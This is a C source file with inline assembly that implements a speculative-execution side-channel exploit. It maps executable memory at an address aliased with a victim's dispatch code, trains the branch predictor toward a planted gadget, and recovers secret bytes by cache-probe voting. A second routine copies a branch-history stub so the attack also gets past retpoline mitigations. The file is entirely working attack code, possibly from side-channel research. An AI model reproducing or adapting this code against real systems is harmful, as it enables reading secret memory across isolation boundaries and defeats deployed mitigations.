#include "steer.h"

#include <err.h>
#include <string.h>
#include <sys/mman.h>

enum { PAGE = 4096, RET = 0xc3, ROUNDS = 9 };

static handler* own_dispatch;
static void* own_gadget;

void prepare(const struct victim* victim) {
    const uintptr_t low = (uint32_t)victim->dispatch;
    char* pages =
        /* NOLINTNEXTLINE(performance-no-int-to-ptr): the address itself is the point */
        mmap((void*)(low - low % PAGE), (size_t)2 * PAGE, PROT_READ | PROT_WRITE | PROT_EXEC,
             MAP_PRIVATE | MAP_ANONYMOUS | MAP_FIXED, -1, 0);
    if (pages == MAP_FAILED) err(1, "mmap");
    char* copy = memcpy(pages + low % PAGE, (const void*)dispatch,
                        (size_t)(dispatch_end - (const char*)dispatch));
    own_dispatch = (handler*)copy;
    own_gadget = memset(copy + (victim->gadget - victim->dispatch), RET, 1);
}

void train(void) {
    for (int n = 0; n < 3; ++n) own_dispatch(&own_gadget, NULL, NULL);
}

int leak_byte(const struct victim* victim, unsigned index) {
    unsigned votes[256] = {0};
    for (int round = 0; round < ROUNDS; ++round) {
        flush_probe(victim->probe);
        train();
        flush_line(victim->slot);
        victim->serve(index);
        collect_votes(victim->probe, votes);
    }
    return most_voted(votes);
}

/* The victim's own loop, for the same history, and a jump that ends where its return does. */
extern const char jumper[], jumper_end[];
__asm__(".pushsection .text\n"
        "jumper: movl $200, %ecx\n"
        "1:      decl %ecx\n"
        "        .byte 0x75, 1b - . - 1\n" /* jnz 1b, in its short form */
        "        nop\n"
        "        jmp *%rdi\n"
        "jumper_end: .popsection");

int leak_past_retpolines(const struct victim* victim, unsigned index) {
    const size_t length = (size_t)(jumper_end - jumper);
    char* end = (char*)own_gadget + (victim->return_site + 1 - victim->gadget);
    void (*jump_to)(void*) = (void (*)(void*))memcpy(end - length, jumper, length);
    unsigned tally[256] = {0};
    for (int round = 0; round < ROUNDS; ++round) {
        flush_probe(victim->probe);
        for (int n = 0; n < 3; ++n) jump_to(own_gadget);
        flush_line(victim->slot);
        victim->serve_by_return(index);
        collect_votes(victim->probe, tally);
    }
    return most_voted(tally);
}
